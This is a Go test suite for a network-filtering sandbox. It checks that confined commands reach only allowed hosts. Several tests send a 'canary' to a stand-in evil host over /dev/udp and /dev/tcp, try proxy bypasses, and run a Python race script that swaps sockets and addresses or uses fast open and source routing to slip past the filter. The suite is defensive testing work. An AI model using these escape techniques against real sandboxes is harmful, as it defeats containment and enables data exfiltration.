package runner

import (
	"fmt"
	"maps"
	"os"
	"os/exec"
	"slices"
	"strings"
	"testing"

	"golang.org/x/sys/unix"
)

// eachInternet runs a test for every user and back end, each in a network of its own.
func eachInternet(t *testing.T, test func(*internet)) {
	t.Parallel()
	each(t, everyBackend, func(r *rig) { test(newInternet(r)) })
}

// get prints a page by bash's own blocking socket, which heeds no proxy.
const get = `get() {
		exec 3<>/dev/tcp/$1/${2:-80} && printf 'GET / HTTP/1.0\r\nHost: %s\r\n\r\n' $1 >&3 && tail -1 <&3
	}
	refused() { if (get "$@") 2>&1; then return 1; fi; }
	`

func TestAConnectionIsJudgedByNameBeforeAnythingLeaves(t *testing.T) {
	eachInternet(t, func(n *internet) {
		s := n.filteredSession("good.example", "half.example", "mirror", "gone.example")
		n.wantIn(s.runs(get+"get good.example; get GOOD.example.; curl -sSf good.example"), "hello from "+goodAddress)
		s.wantAsked("good.example:80")
		n.wantIn(s.runs(get+"get half.example"), "hello from "+goodAddress)
		n.wantIn(s.runs(get+"get mirror"), "hello from "+goodAddress)
		n.wantIn(s.runs(get+"refused gone.example"), "no such host")
		s.wantAsked("half.example:80", "mirror:80", "gone.example:80")

		const leaks = "(echo canary > /dev/udp/" + evilAddress + "/53) || true; refused canary.evil.example; "
		output := s.runs(get + leaks + "refused " + evilAddress + "; refused " + evilAddress)
		n.wantIn(output, "Permission denied", "Nobody allowed canary.evil.example.", "Nobody allowed "+evilAddress)
		s.wantAsked("canary.evil.example:80", evilAddress+":80")
		n.wantNoneOf("canary", evilAddress)
		n.outside(get + leaks + "get " + evilAddress)
		n.wantIn(n.Take(), "canary\x04evil", evilAddress)
	})
}

func TestLoopbackWorksBothWaysButForSomePorts(t *testing.T) {
	eachInternet(t, func(n *internet) {
		for _, port := range []int{5432, picketsPort, controlsPort} {
			address := fmt.Sprint("127.0.0.1:", port)
			n.Serve(address, n.greet(address))
		}
		s := n.filteredSession("metadata.example", "rebound.example", linkLocal)
		s.runs(get + "get localhost 5432; get 127.0.0.1 5432; get ::ffff:127.0.0.1 5432; get app.localhost 5432")
		s.runs("curl -sSf alias.example:5432")
		s.runs(startServer)
		n.outside(askServer)
		s.runs(askServer + "; kill $(cat pid)")
		s.wantAsked()

		output := s.runs(get + "for host in localhost 0.0.0.0 ::ffff:127.0.0.1; do refused $host 7001; done")
		n.wantIn(output, "a port of Picket's own")
		s.runs(get + "refused 127.0.0.1 7002; refused " + linkLocal)
		s.wantAsked("localhost:7002")
		output = s.runs(get + "refused metadata.example; refused rebound.example 7001; refused rebound.example 7002")
		n.wantIn(output, "link-local", "Picket's own", "control port")
		n.wantNoneOf(":7001", ":7002", linkLocal)
		s.allowed = []string{"localhost"}
		s.runs(get + "get 127.0.0.1 7002")
	})
}

// findOwnServer listens on this machine's name, and connects to itself by that name.
const findOwnServer = `python3 -c 'from socket import *
server = create_server((gethostname(), 0))
create_connection((gethostname(), server.getsockname()[1]))
print("at", server.getsockname()[0])'`

func TestThisMachineIsOpenUnderItsOwnNameAndAddress(t *testing.T) {
	eachInternet(t, func(n *internet) {
		n.addInterface()
		n.configure("address add " + ownAddress + "/24 dev near")
		for _, port := range []int{5432, picketsPort, controlsPort} {
			address := fmt.Sprint(ownAddress, ":", port)
			n.Serve(address, n.greet(address))
		}
		n.must(unix.Unshare(unix.CLONE_NEWUTS))
		var s *filtered
		for name, address := range map[string]string{"Unlisted": "127.0.0.1", "own.example": ownAddress} {
			n.must(unix.Sethostname([]byte(name)))
			s = n.filteredSession()
			n.wantIn(s.runs(findOwnServer), "at "+address)
			s.wantAsked()
		}
		s.runs(get + "at=" + ownAddress + `; get $at 5432; curl -sSf $at:5432; curl -sSfp $at:5432
			refused $at 7001; refused $at 7002`)
		s.wantAsked("localhost:7002")
		n.wantNoneOf(":7001", ":7002")
	})
}

func TestAnIndexAtThisMachinesAddressIsForDownloadsOnly(t *testing.T) {
	t.Parallel()
	n := newInternet(newRig(t, os.Geteuid(), best()))
	n.addInterface()
	n.configure("address add " + ownAddress + "/24 dev near")
	const index = ownAddress + ":4873"
	n.Serve(index, n.greet(index))
	n.env["npm_config_registry"] = "http://" + index
	s := n.filteredSession()
	output := s.runs("at=" + index + `; curl -sSf $at; ! curl -sSf -H 'Host: canary.localhost:4873' $at
		curl -sSf -X PUT $at || echo kept`)
	n.wantIn(output, "hello from "+index, "kept")
	s.wantAsked(index)
	n.wantNoneOf("canary")
}

func TestANameThatCannotExistIsNoQuestion(t *testing.T) {
	t.Parallel()
	s := newInternet(newRig(t, os.Geteuid(), best())).filteredSession()
	s.wantIn(s.runs(get+"refused nobody.invalid"), "not known")
	s.wantAsked()
}

func TestAServerKeepsToLoopbackOnAMachineWithAPublicAddress(t *testing.T) {
	eachInternet(t, func(n *internet) {
		s := n.filteredSession()
		serveAll := strings.Replace(startServer, "127.0.0.1", "0.0.0.0", 1)
		askAt := func(address string) string { return strings.Replace(askServer, "127.0.0.1", address, 1) }
		n.addInterface()
		n.configure("address add 10.1.1.1/24 dev near")
		s.runs(serveAll)
		n.outside(askAt("10.1.1.1"))
		n.configure("address add 203.0.113.5/24 dev near")
		n.outside(askAt("203.0.113.5"))
		n.wantIn(s.runs(serveAll+"; "+listenOnOwnSocket+"; "+connectTo("own")), "only on loopback")
		n.outside(askServer)
		n.wantIn(n.outside(askAt("203.0.113.5")+" 2>&1 || true"), "Connection refused")
	})
}

// clients each print a page of good.example, or fail to make sense of it.
var clients = map[string]string{
	"python3": `python3 -c 'import urllib.request as u; print(u.urlopen("http://good.example").read())'`,
	"node": `node -e 'require("dns").resolve4("good.example", (e) => { if (e) throw e })
		fetch("http://good.example").then((r) => r.text()).then(console.log)'`,
	"ssh":  "! command -p ssh -F none -v -p 80 good.example 2> log; grep -q 'HTTP/1.1 400' log && echo hello from ssh",
	"java": "java Get.java > log; grep /10.1.1.1/24 log && cat log",
}

func TestClientsNeedNoProxyVariables(t *testing.T) {
	t.Parallel()
	n := newInternet(newRig(t, os.Geteuid(), best()))
	n.write("Get.java", `import java.net.*;
		class Get { public static void main(String[] args) throws Exception {
			for (var each : java.util.Collections.list(NetworkInterface.getNetworkInterfaces())) {
				if (each.isUp()) System.out.println(each.getInterfaceAddresses());
			}
			URI.create("http://good.example").toURL().openStream().transferTo(System.out);
		} }`)
	n.addInterface()
	n.configure("address add 10.1.1.1/24 dev near")
	s := n.filteredSession("good.example", "listed.example")
	n.wantIn(s.runs(get+"! env | grep -i _proxy=; get listed.example"), "hello from")
	s.wantAsked("listed.example:80")
	for _, program := range slices.Sorted(maps.Keys(clients)) {
		n.use(program)
		n.wantIn(s.runs(clients[program]), "hello from")
		s.wantAsked("good.example:80")
	}
}

func TestNamesWorkOnAMachineWithOnlyIPv6(t *testing.T) {
	t.Parallel()
	n := newInternet(newRig(t, os.Geteuid(), best()))
	n.addInterface()
	s := n.filteredSession("good.example")
	n.wantIn(s.runs(get+"get $(getent ahosts good.example | awk '/^fd.*STREAM/ { print $1 }')"), "hello from")
	s.wantAsked("good.example:80")
}

func TestTheUsersProxyIsUsedButOutOfReach(t *testing.T) {
	eachInternet(t, func(n *internet) {
		n.serveProxy("127.0.0.1:3128")
		n.env["https_proxy"] = "http://me:word@localhost:3128"
		n.env["http_proxy"] = n.env["https_proxy"]
		n.env["no_proxy"] = "good.example"
		s := n.filteredSession("far.example", "good.example")
		const echo = "exec 3<>/dev/tcp/far.example/443; echo ping >&3; head -2 <&3"
		output := s.runs(echo + "; curl -sSf far.example good.example; env | grep -i _proxy")
		n.wantIn(output, "tunnel\nping\n", "hello by proxy", "hello from "+goodAddress)
		n.wantIn(n.Take(), "proxy CONNECT far.example:443", "proxy GET far.example")
		if strings.Contains(output, "word") {
			n.Errorf("the command sees the proxy's password:\n%s", output)
		}
		output = s.runs("curl -sSf -x me:word@127.0.0.1:3128 far.example evil.example https://evil.example || true")
		n.wantIn(output, "hello by proxy", "Nobody allowed evil.example.")
		for _, scheme := range []string{"socks5", "socks5h"} {
			output = s.runs("curl -sSf -x " + scheme + "://127.0.0.1:3128 good.example evil.example || true")
			n.wantIn(output, "hello from "+goodAddress, "Nobody allowed evil.example.")
		}
		n.wantNoneOf("evil")
	})
}

func TestAProxyInAClientsSettingsIsNoWayOut(t *testing.T) {
	t.Parallel()
	n := newInternet(newRig(t, os.Geteuid(), best()))
	n.serveProxy("127.0.0.1:3128")
	n.serveProxy("127.0.0.1:3129")
	n.Serve("127.0.0.1:1080", n.greet("a SOCKS proxy"))
	n.outside(`git config --global http.proxy me:word@127.0.0.1:3128
		git config --global http.https://far.example.proxy socks5h://localhost
		echo proxy=http://me:word@alias.example:3129 > ~/.npmrc`)
	s := n.filteredSession("far.example", "localhost")
	for _, proxy := range []string{"me:word@localhost:3128", "me:word@localhost:3129", "socks5h://localhost"} {
		n.wantIn(s.runs("! curl -sSf -x "+proxy+" evil.example"), "Nobody allowed evil.example.")
	}
	s.runs("! curl -sSf -p -x localhost:3128 localhost:1080")
	n.wantNoneOf("evil", ":1080")
	n.wantIn(s.runs("curl -sSf -x localhost:3128 far.example"), "hello by proxy")
}

func TestAHostForDownloadsIsServedByTheSupervisor(t *testing.T) {
	eachInternet(t, func(n *internet) {
		s := n.filteredSession()
		s.forDownloads = "good.example"
		const upload = "curl -sSf -d canary good.example || echo kept"
		output := s.runs(get + "get good.example; curl -sSf good.example; " + upload)
		n.wantIn(output, strings.Repeat("hello from "+goodAddress+":80\n", 2), "kept", "Nobody allowed good.example.")
		s.wantAsked("good.example:80", "good.example:80")
	})
}

func TestGitChangesItsConfigUnderTheFilter(t *testing.T) {
	t.Parallel()
	each(t, fullBackends, func(r *rig) {
		s := newInternet(r).filteredSession()
		s.runs("git config user.name Changed; python3 -c 'import os; os.rename(\"README\", \"MOVED\")'; test -e MOVED")
		r.wantIn(r.outside("git config --local user.name"), "Changed")
	})
}

func TestWhatACommandLeavesRunningStaysFiltered(t *testing.T) {
	eachInternet(t, func(n *internet) {
		s := n.filteredSession("good.example")
		s.runs(get + `mkfifo go result
			(read < go; { refused evil.example; get good.example; } > result) > /dev/null 2>&1 &`)
		n.wantIn(s.runs("echo > go; cat result"), "Permission denied", "hello from "+goodAddress)
		s.wantAsked("evil.example:80", "good.example:80")
		n.wantNoneOf("evil", evilAddress)
	})
}

// race has threads swap the socket and the address of calls that the supervisor lets through,
// and tries the other ways to send.
const race = `
import ctypes, os, socket, struct, sys, threading
from socket import AF_INET, AF_INET6, AF_UNIX, SOCK_DGRAM, SOCK_STREAM
libc = ctypes.CDLL(None)
def inet(host, port):
    return struct.pack("=H", AF_INET) + struct.pack("!H", port) + socket.inet_aton(host) + bytes(8)
evil, good = sys.argv[1:]
faces = [inet(evil, 80), struct.pack("=H14s", AF_UNIX, b"none"), inet(evil, 80), inet(good, 80)]
address = ctypes.create_string_buffer(faces[0], 16)
slot = os.open("/dev/null", os.O_RDONLY)
running = True
def swap():
    while running:
        for face in faces:
            with socket.socket(AF_UNIX if face is faces[1] else AF_INET) as s:
                libc.dup2(s.fileno(), slot)
                ctypes.memmove(address, face, 16)
def connect():
    for _ in range(400):
        libc.connect(slot, address, 16)
swappers = [threading.Thread(target=swap) for _ in range(2)]
callers = [threading.Thread(target=connect) for _ in range(8)]
for thread in swappers + callers: thread.start()
for thread in callers: thread.join()
running = False

def routed():
    s = socket.socket()
    s.setsockopt(socket.SOL_IP, socket.IP_OPTIONS, b"\x83\x07\x04" + socket.inet_aton(good) + b"\0")
for name, attempt in {
    "fast open": lambda: socket.socket().sendto(b"canary", socket.MSG_FASTOPEN, (evil, 80)),
    "fast open by message": lambda: socket.socket().sendmsg([b"canary"], [], socket.MSG_FASTOPEN, (evil, 80)),
    "multipath": lambda: socket.socket(AF_INET, SOCK_STREAM, 262),
    "ping": lambda: socket.socket(AF_INET, SOCK_DGRAM, socket.IPPROTO_ICMP),
    "mapped": lambda: socket.socket(AF_INET6).connect(("::ffff:" + evil, 80)),
    "source route": routed,
}.items():
    try:
        attempt()
        sys.exit(name + " works")
    except OSError:
        pass
`

func TestNoRaceGetsPastTheFilter(t *testing.T) {
	eachInternet(t, func(n *internet) {
		n.write("race.py", race)
		s := n.filteredSession(goodAddress)
		s.runs("python3 race.py " + evilAddress + " " + goodAddress)
		n.wantNoneOf(evilAddress)
		// An address that was read as it changed is a further question.
		s.asked = slices.DeleteFunc(s.asked, func(address string) bool { return address != evilAddress+":80" })
		s.wantAsked(evilAddress + ":80")
	})
}

func TestNothingGetsOutOnceTheSupervisorIsKilled(t *testing.T) {
	eachInternet(t, func(n *internet) {
		s := n.filteredSession("good.example")
		// The session would end with its supervisor, and take the command with it, were it not stopped.
		s.runs(get + `mkfifo go result
			(get good.example; read < go; refused ` + goodAddress + ` > result) > /dev/null 2>&1 &`)
		s.runs(get + "get good.example")
		session := childrenOf(s.supervisor.Process.Pid)
		n.must(unix.Kill(session[0], unix.SIGSTOP))
		defer unix.Kill(session[0], unix.SIGCONT) //nolint:errcheck // it may have ended
		n.outside(fmt.Sprintf("until grep -q stopped /proc/%d/status; do sleep .02; done", session[0]))
		// Its group must not be orphaned, or the kernel would wake it.
		anchor := exec.Command("sleep", "300")
		anchor.SysProcAttr = &unix.SysProcAttr{Setpgid: true, Pgid: s.supervisor.Process.Pid}
		n.must(anchor.Start())
		defer anchor.Wait()         //nolint:errcheck // it is killed
		defer anchor.Process.Kill() //nolint:errcheck // it is running
		n.must(s.supervisor.Process.Kill())
		_, _ = s.supervisor.Process.Wait()
		n.wantIn(n.outside("echo > go; cat result"), "Function not implemented")
	})
}

func childrenOf(pid int) (children []int) {
	threads, _ := os.ReadDir(fmt.Sprintf("/proc/%d/task", pid))
	for _, thread := range threads {
		list, _ := os.ReadFile(fmt.Sprintf("/proc/%d/task/%s/children", pid, thread.Name()))
		for field := range strings.FieldsSeq(string(list)) {
			var child int
			_, _ = fmt.Sscan(field, &child)
			children = append(children, child)
		}
	}
	return children
}

func withoutPidfdGetfd(c *exec.Cmd) error { return startWithout(unix.SYS_PIDFD_GETFD, c) }

func TestAClosedNetworkWithAProxyIsTheFallback(t *testing.T) {
	t.Parallel()
	each(t, fullBackends, func(r *rig) {
		n := newInternet(r)
		s := &filtered{client: r.sessionStartedBy(n.within(withoutPidfdGetfd)), allowed: []string{"good.example"}}
		output := s.runs(get + `curl -sSf good.example; curl -sSfp good.example; echo $http_proxy > proxy
			curl -sSf canary.evil.example || refused ` + evilAddress + "; " + ownServer)
		n.wantIn(output, "hello from "+goodAddress, "Nobody allowed canary.evil.example.", "Network is unreachable")
		s.wantAsked("good.example:80", "canary.evil.example:80")
		n.wantIn(s.runs(get+"refused good.example"), "only by clients that heed HTTPS_PROXY")
		n.wantNoneOf("canary", evilAddress)
		s.want(false, "offline", "curl -sSf -x $(cat proxy) good.example")
	})
}

func TestASessionDoesNotRunUnfilteredWhatWasToBeFiltered(t *testing.T) {
	t.Parallel()
	each(t, partialBackends, func(r *rig) {
		s := &filtered{client: r.sessionStartedBy(withoutPidfdGetfd)}
		s.beginFiltered("touch ran")
		line, err := s.events.Next()
		r.must(err)
		r.wantIn(string(line), "cannot be filtered here", "pidfd_getfd is refused")
	})
}

func TestPicketRunFiltersAsWellAsItCanAndDoctorSaysHow(t *testing.T) {
	eachInternet(t, func(n *internet) {
		n.succeeds(n.picket, "allow", "host", "good.example")
		argv := n.confined("workspace", "curl -sSf good.example; curl -sSf evil.example || true")
		n.wantIn(n.succeeds(argv...), "hello from "+goodAddress, "picket allow host evil.example")
		n.wantNoneOf("evil", evilAddress)

		lacking := n.within(withoutPidfdGetfd)
		output, _ := n.runStartedBy(lacking, argv...)
		report, _ := n.runStartedBy(lacking, n.picket, "doctor")
		if n.backend.Partial {
			n.wantIn(output, "the network is open", "pidfd_getfd is refused", "hello from "+evilAddress)
			n.wantIn(report, "cannot be filtered, since pidfd_getfd is refused")
			return
		}
		n.wantIn(output, "hello from "+goodAddress, "picket allow host evil.example")
		n.wantIn(report, "closed but for a proxy")
		n.wantNoneOf("evil", evilAddress)
	})
}
